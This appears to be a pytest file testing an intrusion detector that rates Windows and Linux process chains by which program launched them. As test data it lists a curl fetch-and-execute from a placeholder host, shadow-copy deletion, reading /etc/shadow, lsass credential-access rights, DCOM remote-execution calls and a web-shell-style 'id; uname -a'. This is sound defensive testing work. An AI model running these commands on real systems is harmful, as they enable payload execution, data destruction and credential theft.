"""The same dual-use act is quiet, a question or an alert, by who does it and what goes with it."""

import random

import pytest
from hypothesis import given
from hypothesis import strategies as st

from agent.detection.explanation import reasons
from agent.detection.format_2 import inputs_from
from agent.detection.pipeline import Pipeline
from agent.detection.scorer import Scorer
from feature_spec.knowledge.bundled import load_bundled
from feature_spec.knowledge.indicators import all_indicators
from feature_spec.reading.batch import Batch
from feature_spec.spec import load_spec
from tests.support.pipeline import models
from tests.support.stories import Story
from trainer.datasets.synthetic_intrusion import processes

SYSTEM = "C:\\Windows\\System32\\"
CMD, POWERSHELL = f"{SYSTEM}cmd.exe", f"{SYSTEM}WindowsPowerShell\\v1.0\\powershell.exe"
AGENT = "C:\\Program Files\\Fleet\\agent.exe"
NOTES = "C:\\Users\\ann\\AppData\\Local\\Notes\\notes.exe"
LIST_USERS = (f"{SYSTEM}net.exe", "user")
SCHEDULE = (f"{SYSTEM}schtasks.exe", '/create /tn Sync /tr "cmd /c D:\\sync.bat"')
TERMINAL = [("/usr/sbin/sshd", "-D"), ("/usr/bin/bash", "-l")]
FETCH_AND_RUN = [
    ("/usr/bin/curl", "-o /tmp/tool https://files.example.test/tool"),
    ("/usr/bin/chmod", "+x /tmp/tool"),
    ("/tmp/tool", ""),
]


def line_of(*line):
    """Each process is started by the one before it."""
    story, parent = Story(windows=not line[0][0].startswith("/")), None
    for image, arguments in line:
        parent = story.start(image, arguments, parent)
    return story


def cases_of(story):
    """The last judgement of each process."""
    pipeline = Pipeline({"intrusion": models()["intrusion"]})
    pipeline.judge.wanted = lambda snapshot, detector: True
    return list({case.id: case for case in pipeline.run(Batch(story.events)).cases}.values())


def level_of(case):
    return "quiet" if case.why in ("novel", "audit") else case.level


def levels_under(line, commands, pause=1):
    story = line_of(*line)
    parent = story.events[-1]
    for image, arguments in commands:
        story.clock += pause
        story.start(image, arguments, parent)
    return [level_of(case) for case in cases_of(story)[len(line) :]]


@pytest.mark.parametrize(
    ("line", "level"),
    [
        ([(CMD, "")], "unsure"),
        ([(CMD, "/c net user")], "unsure"),
        ([(NOTES, "")], "unsure"),
        ([(AGENT, "")], "quiet"),
        ([(AGENT, ""), (CMD, "/c audit.bat")], "quiet"),
        ([(f"{SYSTEM}msiexec.exe", "/V")], "quiet"),
        ([("C:\\Program Files\\Fleet\\Python\\python.exe", "audit.py"), (CMD, "/c net user")], "quiet"),
        ([(POWERSHELL, '-File "C:\\Program Files\\Fleet\\audit.ps1"'), (CMD, "/c net user")], "quiet"),
        ([(AGENT, ""), (CMD, "")], "unsure"),
        ([("/usr/bin/dash", "/usr/share/fleet/audit.sh")], "quiet"),
        ([("/usr/bin/dash", "-c /usr/share/fleet/audit.sh; net user")], "unsure"),
        ([("/usr/bin/dash", "-c '/usr/share/fleet/audit.sh\nnet user'")], "unsure"),
        ([("/usr/bin/dash", f"-c /usr/share/a.sh {'-v ' * 99}; ./job {'-v ' * 99}")], "unsure"),
        ([("C:\\Program Files Of Mine\\tool.exe", "")], "unsure"),
        ([("/usr/bin/dash", "/usr/share/../../tmp/audit.sh")], "unsure"),
        ([(AGENT, ""), ("C:\\Users\\ann\\Downloads\\tool.exe", "")], "unsure"),
        ([("C:\\Program Files\\Mozilla Firefox\\firefox.exe", "")], "unsure"),
        ([("C:\\Users\\ann\\Downloads\\msiexec.exe", "")], "unsure"),
        ([(POWERSHELL, "D:\\job.ps1"), (CMD, "/c net user")], "alert"),
        ([(AGENT, ""), (POWERSHELL, "D:\\job.ps1"), (CMD, "/c net user")], "alert"),
        ([("C:\\Program Files\\Python312\\python.exe", "job.py"), (CMD, "/c net user")], "alert"),
        ([("C:\\ProgramData\\sync.exe", ""), (CMD, "/c net user")], "alert"),
        ([("C:\\Users\\ann\\Downloads\\player.exe", ""), (CMD, "/c net user")], "unsure"),
    ],
)
def test_who_acts_decides_what_a_lone_dual_use_act_means(line, level):
    assert levels_under(line, [LIST_USERS]) == [level]


def test_a_weak_sign_is_a_question_only_from_a_script():
    whoami = [(f"{SYSTEM}whoami.exe", "")]
    assert levels_under([(POWERSHELL, "D:\\job.ps1"), (CMD, "/c whoami")], whoami) == ["unsure"]
    assert levels_under([(CMD, "")], whoami) == ["quiet"]


def test_the_finding_says_who_acted():
    case = cases_of(line_of((POWERSHELL, "D:\\job.ps1"), (CMD, "/c net user")))[-1]
    assert reasons(case)[:2] == [
        "listed local accounts or groups",
        "was run by a script or a stray program, through a shell of its own",
    ]


@pytest.mark.parametrize(("parent", "level"), [(AGENT, "quiet"), (NOTES, "unsure"), (CMD, "alert")])
def test_what_software_does_routinely_is_a_strong_sign_only_from_others(parent, level):
    assert levels_under([(parent, "")], [SCHEDULE]) == [level]


@pytest.mark.parametrize(
    ("program", "arguments", "level"),
    [
        (f"{SYSTEM}rundll32.exe", "shell32.dll,SHCreateLocalServerRunDll {CLASS} -Embedding", "quiet"),
        (POWERSHELL, "[Type]::GetTypeFromCLSID('CLASS', 'files')", "alert"),
    ],
)
def test_to_serve_a_class_that_can_run_commands_remotely_is_not_to_use_it(program, arguments, level):
    command = (program, arguments.replace("CLASS", "9BA05972-F6A8-11CF-A442-00A0C90A8F39"))
    assert levels_under([(f"{SYSTEM}svchost.exe", "-k DcomLaunch")], [command]) == [level]


def test_no_actor_excuses_a_blatant_sign():
    chains = load_bundled("intrusion")["chains"]
    routine = [all_indicators()[name] for name in chains["routine_for_software"]]
    assert {(one.grade, one.blatant) for one in routine} == {("strong", False)}
    assert levels_under([(AGENT, "")], [(f"{SYSTEM}vssadmin.exe", "delete shadows /all")]) == ["alert"]


def test_a_chain_takes_two_tactics_and_at_a_terminal_three():
    assert levels_under([("/usr/bin/dash", "job.sh")], FETCH_AND_RUN) == ["unsure", "alert", "alert"]
    assert levels_under(TERMINAL, FETCH_AND_RUN) == ["unsure", "unsure", "alert"]
    assert levels_under([("/usr/bin/dpkg", "-i a.deb"), ("/usr/bin/dash", "x")], FETCH_AND_RUN) == ["quiet"] * 3


def test_a_terminal_that_the_sensor_names_counts_without_a_known_login():
    story = line_of(("/usr/bin/dash", "job.sh"))
    for image, arguments in FETCH_AND_RUN[:2]:
        story.start(image, arguments, story.events[0]).has_terminal = True
    assert [level_of(case) for case in cases_of(story)] == ["quiet", "unsure", "unsure"]


def test_one_task_of_an_administrator_is_no_chain():
    task = [("/usr/sbin/useradd", "carol"), ("/usr/sbin/usermod", "-aG sudo carol"), ("/usr/bin/crontab", "-e")]
    assert levels_under([("/usr/bin/dash", "job.sh")], task) == ["unsure"] * 3


def test_weak_signs_do_not_keep_a_chain_open_all_day():
    waiting = [("/usr/bin/whoami", "")] * 5
    levels = levels_under([("/usr/bin/dash", "job.sh")], [FETCH_AND_RUN[0], *waiting, FETCH_AND_RUN[1]], pause=200)
    assert levels == ["unsure", *["quiet"] * 5, "unsure"]


def test_discovery_is_not_blamed_for_a_sibling_but_a_dual_use_act_is():
    after = [("/usr/bin/whoami", ""), ("/usr/bin/ps", "aux"), ("/usr/bin/crontab", "-e")]
    assert levels_under(TERMINAL, [("/usr/bin/cat", "/etc/shadow"), *after]) == ["alert", "quiet", "quiet", "alert"]


def test_a_subshell_between_does_not_break_a_chain():
    story = line_of(("/usr/bin/dash", "job.sh"))
    shell = story.events[0]
    story.start(*FETCH_AND_RUN[0], shell)
    for _ in range(2):
        fork = story.start(shell.image, "", shell)
        fork.kind, shell = "other", fork
    story.start(*FETCH_AND_RUN[1], shell)
    assert level_of(cases_of(story)[-1]) == "alert"


def test_sudo_leaves_a_dual_use_act_to_its_child():
    story = line_of(*TERMINAL, ("/usr/bin/sudo", "useradd carol"), ("/usr/sbin/useradd", "carol"))
    assert [level_of(case) for case in cases_of(story)[2:]] == ["quiet", "unsure"]


def test_a_process_is_weighed_with_what_its_children_did_before():
    story = line_of(("C:\\Users\\ann\\a.exe", ""), (f"{SYSTEM}schtasks.exe", "/create /tn a /tr D:\\a.exe"))
    story.act(story.events[0], "process_inject", f"{SYSTEM}notepad.exe", "thread")
    assert [level_of(case) for case in cases_of(story)] == ["alert", "unsure"]


@pytest.mark.parametrize(
    ("image", "rights", "level"),
    [
        (NOTES, "0x1410", "unsure"),
        (NOTES, "0x410", "unsure"),
        (NOTES, "0x1000", "quiet"),
        (NOTES, "0x1010", "alert"),
        (NOTES, "0x1fffff", "alert"),
        (NOTES, "0x1410 unbacked", "alert"),
        (NOTES, "0x1410 dumping", "alert"),
        (f"{SYSTEM}rundll32.exe", "0x1410", "alert"),
        ("C:\\Users\\ann\\Downloads\\tool.exe", "0x1410", "alert"),
    ],
)
def test_the_rights_that_process_lists_ask_of_lsass_do_not_decide_alone(image, rights, level):
    story = line_of((image, "start"))
    story.act(story.events[0], "process_access", f"{SYSTEM}lsass.exe", rights)
    assert level_of(cases_of(story)[0]) == level


@pytest.mark.parametrize(("command", "level"), [("convert a.png b.jpg", "unsure"), ("id; uname -a", "alert")])
def test_a_web_application_may_run_a_tool_but_not_look_around(command, level):
    assert levels_under([("/usr/sbin/php-fpm8.2", "")], [("/usr/bin/dash", f"-c {command}")]) == [level]


_DUAL_USE = [
    one for one in all_indicators().values() if one.grade == "medium" and one.example_event().kind == "process_start"
]


@given(st.lists(st.sampled_from(_DUAL_USE), min_size=1, max_size=8))
def test_at_a_terminal_at_most_one_in_three_single_acts_completes_a_chain(acts):
    spec, facts, chains = load_spec("intrusion"), {"actor.person": 1}, 0
    for act in acts:
        chains += "chain_of_acts" in inputs_from(spec.features(facts | {act.name: 1}))
        facts[f"siblings.{act.name}"] = 1
    assert chains <= (len({act.tactic for act in acts}) + 1) // 3


@pytest.mark.slow
def test_the_shipped_policies_follow_the_grades_in_settings_that_they_were_not_trained_on():
    spec = load_spec("intrusion")
    rows = list(processes(spec, random.Random(7)))
    opinions = Scorer(models()["intrusion"]).opinions([(tuple(facts.items()), ()) for facts in rows])
    wrong = 0
    for features, opinion in zip(map(spec.features, rows), opinions, strict=True):
        wrong += (opinion.level == "alert") != ("strong_signs" in features or "chain_of_acts" in inputs_from(features))
        wrong += "lone_act" in inputs_from(features) and opinion.level == "quiet"
    assert wrong <= len(rows) / 200
